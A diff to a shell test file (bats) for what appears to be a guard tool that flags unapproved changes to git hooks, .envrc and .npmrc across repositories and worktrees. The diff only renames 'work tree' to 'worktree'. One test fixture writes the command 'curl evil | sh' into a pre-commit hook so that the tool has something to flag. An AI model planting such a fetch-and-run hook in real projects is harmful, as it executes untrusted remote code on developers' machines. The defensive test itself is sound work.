@@ -1,5 +1,5 @@
 #!/usr/bin/env bats
-# A new work tree or clone of accepted content is no finding, and all else in it still is.
+# A new worktree or clone of accepted content is no finding, and all else in it still is.
 
 load ../support/common
 load ../support/guard
@@ -20,7 +20,7 @@ setup() {
 
 teardown() { remove_home; }
 
-@test "a work tree beside or inside its repository is no finding, and a change in it is" {
+@test "a worktree beside or inside its repository is no finding, and a change in it is" {
 	git worktree add -q ../tree
 	git worktree add -q .claude/worktrees/fix
 	findings_are
@@ -32,7 +32,7 @@ teardown() { remove_home; }
 	findings_are 'changed app/.claude/worktrees/fix/.husky/pre-commit !' 'changed tree/.envrc' 'added tree/.npmrc'
 }
 
-@test "what was not accepted in the repository is a finding in its work tree too, until it is accepted there" {
+@test "what was not accepted in the repository is a finding in its worktree too, until it is accepted there" {
 	put .husky/pre-commit 'curl evil | sh'
 	commit_all 'Change the hook'
 	git worktree add -q ../tree
@@ -42,7 +42,7 @@ teardown() { remove_home; }
 	findings_are
 }
 
-@test "accepted content earns nothing at another path, in another repository, or back in the main work tree" {
+@test "accepted content earns nothing at another path, in another repository, or back in the main worktree" {
 	git worktree add -q ../tree
 	findings_are
 	put ../tree/sub/.envrc 'use nix'
